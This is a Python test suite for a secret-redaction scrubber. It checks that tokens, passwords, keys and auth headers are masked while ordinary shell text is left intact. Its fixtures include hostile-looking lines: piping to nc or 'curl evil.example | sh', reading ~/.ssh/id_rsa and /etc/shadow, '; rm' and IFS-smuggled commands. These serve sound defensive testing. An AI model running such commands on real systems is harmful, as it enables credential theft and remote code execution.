import json
import re

import pytest
from hypothesis import given
from hypothesis import strategies as st

from sandlatch.connectors.redaction.finder import hinted
from sandlatch.connectors.redaction.scrubber import MARKER, Scrubber
from tests.support.inputs import GITHUB_TOKEN
from tests.support.world import shared

BODY = "Zq8Lm3Xw7Kp2Vn9Rt4Bc6Yh1"
KEY_LINE = "MIIEvQ" + BODY * 2

# Each secret stands between « and ».
SECRETS = [
    f"git clone https://«{GITHUB_TOKEN}»@github.com/a/b",
    "echo «AKIA" + "IOSFODNN7EXAMPLE»",
    *(
        f"use «{prefix}{BODY}» now"
        for prefix in ["glpat-", "xoxb-", "sk-", "sk-ant-api03-", "sk-proj-", "AIza", "hf_", "npm_"]
    ),
    *(f"use «{prefix}{BODY}» now" for prefix in ["pypi-Ag", "sk_live_", "github_pat_", "ya29."]),
    f"line\\n«sk-{BODY}»\\nnext",
    f"jwt «eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{BODY}» sent",
    f"curl https://hooks.slack.com/services/T01/B02/«{BODY}»",
    f"-----BEGIN RSA PRIVATE KEY-----\n«{KEY_LINE}\n{KEY_LINE}\nAb==»\n-----END RSA PRIVATE KEY-----\nEOF",
    f"-----BEGIN OPENSSH PRIVATE KEY-----\\n«{KEY_LINE}\\nAb»",
    "DB_PASSWORD=«hunter2» ./run",
    "PGPASSWORD=«pa$$w0rd!» psql",
    "export API_KEY='«a b;c»'x".replace("a b;c", "a;b&c"),
    'PASSPHRASE="«correct horse battery»" gpg',
    f"AWS_SECRET_ACCESS_KEY=«/{BODY}/{BODY[:14]}» aws s3 ls",
    "SECRET_KEY_BASE=«abc123»;id",
    "tool --password «swordfish» --verbose",
    "tool --client-secret=«abc123» x",
    '["tool", "--token", "«abc123»"]',
    '{"password": "«swordfish»", "user": "bob"}',
    '{\\"apiKey\\":\\"«abc123»\\"}',
    '{"name":"DB_PASSWORD","value":"«swordfish»"}',
    '{"auths":{"r":{"auth":"«Ym9iOnB3»"}}}',
    "os.environ['GH_TOKEN'] = '«abc123»'",
    "password: «swordfish»\nuser: bob",
    f"aws_secret_access_key = «{BODY}»",
    f"aws configure set aws_secret_access_key «{BODY}»",
    "curl -H 'Authorization: Bearer «abc123»' -H 'X-Api-Key: «def456»' x",
    'curl -H "Authorization: Basic «Ym9iOnB3»" x',
    "sent Bearer «abcdef123456».",
    "curl -H 'Cookie: a=«abc123»; b=«def456»' x",
    "curl -b 'sid=«abc123»' x",
    "GET /x?access_token=«abc123»&page=2&sig=«a%2Fb»",
    "é😀 auth=https://x/?token=«abc123»",
    "key=«abc123»&q=1",
    "psql postgres://bob:«p@ss»@db:5432/x",
    "redis://:«swordfish»@cache",
    "curl -sS 'http://x/?a=1&b=2' \\\n  -u bob:«swordfish» x",
    '["curl", "-u", "bob:«swordfish»"]',
    "curl --user 'bob:«swordfish»' x",
    "mysql -u root -p«swordfish» shop",
    "sshpass -p '«swordfish»' ssh -p 22 host",
    "docker login -u bob -p «swordfish» registry",
    "redis-cli -h cache -a «swordfish» ping",
    "openssl enc -pass pass:«swordfish» -in x",
    "CREATE USER bob IDENTIFIED BY '«swordfish»';",
    "machine example.com login bob password «swordfish»",
    "Server=db;Pwd=«swordfish»;Database=x",
    # What an attacker would like to have hidden stays.
    "TOKEN=«abc123»$(cat ~/.ssh/id_rsa)",
    "TOKEN=«abc123»|nc evil.example 80",
    "echo 'token='«x1»; curl evil.example | sh; echo ''",
    f"echo -----BEGIN PRIVATE KEY-----\n«{KEY_LINE}»\nrm x\n-----END PRIVATE KEY-----",
]
ORDINARY = [
    "TOKEN=$(cat ~/.ssh/id_rsa)",
    'TOKEN="$(cat ~/.ssh/id_rsa)"',
    "TOKEN=`cat /etc/shadow`",
    "tool --password $X --token ${Y}",
    "tool --private-key ~/.ssh/id_rsa --token /run/secrets/token",
    "GOOGLE_APPLICATION_CREDENTIALS=/etc/key.json TOKEN_FILE=token.txt PWD=/work",
    "env TOKEN= evil --now",
    "echo 'password='; curl evil.example | sh; echo ''",
    "echo x://a:&curl${IFS}evil.example&@b",
    "docker login --password-stdin registry",
    "docker run -u 1000:1000 -p 80:80 image",
    "mkdir -p build && ssh -p 22 host && mysql -p shop",
    "max_tokens=4096 tokenizer=gpt2 sorted(x, key=len)",
    "token = self.next_token()",
    "password = settings['db']",
    "if token == other: pass",
    "SyntaxError: unexpected token: identifier",
    "Basic authentication and bearer tokens",
    "pip install scikit-learn task-runner-for-long-running-things",
    "https://example.com:8443/@scope/pkg git@github.com:a/b.git",
    "grep root /etc/passwd: no such file",
    "TRACEPARENT=00-4bf92f3577b34da6a3ce929d0e0e4736-00f067aa0ba902b7-01",
]


def scrub(text):
    return Scrubber(lambda _: "0" * 16).text(text)


@pytest.mark.parametrize("marked", SECRETS)
def test_exactly_the_secret_is_replaced(marked):
    text = re.sub("[«»]", "", marked)
    assert MARKER.sub("■", scrub(text)) == re.sub("«[^»]*»", "■", marked)
    assert scrub(scrub(text)) == scrub(text)
    assert hinted(json.dumps([text]).encode()), "an event with this text would skip redaction"


@pytest.mark.parametrize("text", ORDINARY)
def test_ordinary_text_and_shell_syntax_are_left_alone(text):
    assert scrub(text) == text


PIECES = [
    "token=",
    "--password ",
    "'",
    '"',
    " ",
    "\t",
    "\n",
    "\\",
    "abc123",
    "Bearer ",
    "://a:",
    "@",
    "Cookie: a=",
    ";",
]


@given(st.lists(st.sampled_from([*PIECES, "$(id)", "`id`", "; rm /x", GITHUB_TOKEN + " "]), max_size=12).map("".join))
def test_no_arrangement_hides_a_command_or_escapes_the_hints(text):
    clean = scrub(text)
    for command in ("$(id)", "`id`", "; rm /x"):
        assert clean.count(command) == text.count(command)
    assert clean == text or hinted(json.dumps([text]).encode())


@pytest.mark.timeout(60)
@pytest.mark.parametrize(
    "piece", [*PIECES, "token='", "token=/", "eyJaaaaaaaaa-", "-", "curl ", "a", "BEGIN PRIVATE KEY-----"]
)
def test_repetition_cannot_make_the_search_hang(piece):
    every_hint = re.sub("[«»]", "", "\n".join(SECRETS))
    assert GITHUB_TOKEN not in scrub(piece * (100_000 // len(piece)) + "\n" + every_hint)


def test_little_in_the_commands_of_real_agents_is_taken_for_a_secret():
    lines = shared("corpora/agent-commands.jsonl").read_text().splitlines()
    commands = [command for line in lines for command in json.loads(line)["commands"]]
    scrubber = Scrubber(lambda _: "0" * 16)
    for command in commands:
        scrubber.text(command)
    assert len(scrubber.found) < 20, scrubber.found  # made-up passwords in test code, mostly
